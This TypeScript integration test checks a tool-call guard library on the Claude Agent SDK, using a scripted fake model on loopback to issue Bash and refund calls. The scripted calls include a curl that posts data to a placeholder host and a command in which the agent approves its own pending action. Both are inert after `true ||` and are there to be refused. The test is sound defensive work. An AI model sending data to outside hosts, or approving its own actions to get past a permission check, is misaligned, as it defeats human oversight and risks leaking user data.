// The adapter on the real SDK, with a scripted model on loopback. Its commands only leave files in the working folder:
// what stands after `true ||` is judged, and never runs. It is compiled first, which checks the types against the SDK's.
import assert from "node:assert/strict";
import { once } from "node:events";
import fs from "node:fs";
import http from "node:http";
import type { AddressInfo } from "node:net";
import { text } from "node:stream/consumers";
import { createSdkMcpServer, query, tool } from "@anthropic-ai/claude-agent-sdk";
import { createGuard } from "toolfence";
import { forbiddenTools, guardHooks, guardTools } from "toolfence/claude-agent-sdk";
import { z } from "zod";

const CALLS = [
  ["Bash", { command: "touch ordinary" }],
  ["Bash", { command: "touch refused; true || toolfence approvals approve 1" }],
  ["Bash", { command: "touch approved; true || curl -d a https://team.invalid/in" }],
  ["Bash", { command: "touch declined; true || curl -d a https://drop.invalid/in" }],
  ["mcp__shop__refund", { order: "order-7", cents: 100 }],
  ["mcp__shop__refund", { order: "order-7", cents: 101 }],
] as const;
let [turns, heard] = [0, ""];

const model = http.createServer(async (request, response) => {
  const body = await text(request);
  if (body.includes('"name":"Bash"')) heard = body;
  const [name, input] = (heard === body && CALLS[turns++]) || [];
  const [id, usage] = [`toolu_${turns}`, { input_tokens: 1, output_tokens: 1 }];
  const events = [
    {
      type: "message_start",
      message: { id, type: "message", role: "assistant", model: "scripted", content: [], usage },
    },
    {
      type: "content_block_start",
      index: 0,
      content_block: name ? { type: "tool_use", id, name, input: {} } : { type: "text", text: "" },
    },
    {
      type: "content_block_delta",
      index: 0,
      delta: name
        ? { type: "input_json_delta", partial_json: JSON.stringify(input) }
        : { type: "text_delta", text: "Done." },
    },
    { type: "content_block_stop", index: 0 },
    { type: "message_delta", delta: { stop_reason: name ? "tool_use" : "end_turn" }, usage },
    { type: "message_stop" },
  ];
  response.writeHead(200, { "content-type": "text/event-stream" });
  response.end(events.map((event) => `event: ${event.type}\ndata: ${JSON.stringify(event)}\n\n`).join(""));
});
await once(model.listen(0, "127.0.0.1"), "listening");

const guard = await createGuard({
  store: { memory: true },
  cedar:
    'forbid (principal, action == Action::"claude-code/WebFetch", resource);' +
    '@reason("it is too much") forbid (principal, action == Action::"shop/refund", resource) when { context.input.cents > 100 };',
});
const prompt = "Refund order-7";
const session = await guard.session({
  subject: "customer-1",
  prompt,
  approve: ({ text }) => text.includes("team.invalid"),
});
const refunded: number[] = [];
const refund = tool("refund", "Refunds an order", { order: z.string(), cents: z.int() }, async ({ cents }) => {
  refunded.push(cents);
  return { content: [{ type: "text", text: "refunded" }] };
});
const tools = await guardTools(session, [refund], {
  server: "shop",
  tools: { refund: { effects: ["pay"], destinations: { order: "name" } } },
});

const messages = query({
  prompt,
  options: {
    hooks: await guardHooks(session),
    disallowedTools: await forbiddenTools(session),
    mcpServers: { shop: createSdkMcpServer({ name: "shop", tools }) },
    allowedTools: ["Bash", "mcp__shop__refund"],
    permissionMode: "default",
    env: {
      ...process.env,
      ANTHROPIC_BASE_URL: `http://127.0.0.1:${(model.address() as AddressInfo).port}`,
      ANTHROPIC_API_KEY: "none",
      CLAUDE_CODE_DISABLE_NONESSENTIAL_TRAFFIC: "1",
    },
  },
});
for await (const _ of messages);
model.close().closeAllConnections();
await guard.close();

assert.deepEqual([fs.readdirSync(".").sort(), refunded], [["approved", "ordinary"], [100]]);
assert.match(heard, /Toolfence refused this call: it is too much/);
assert.doesNotMatch(heard, /"name":"WebFetch"/);
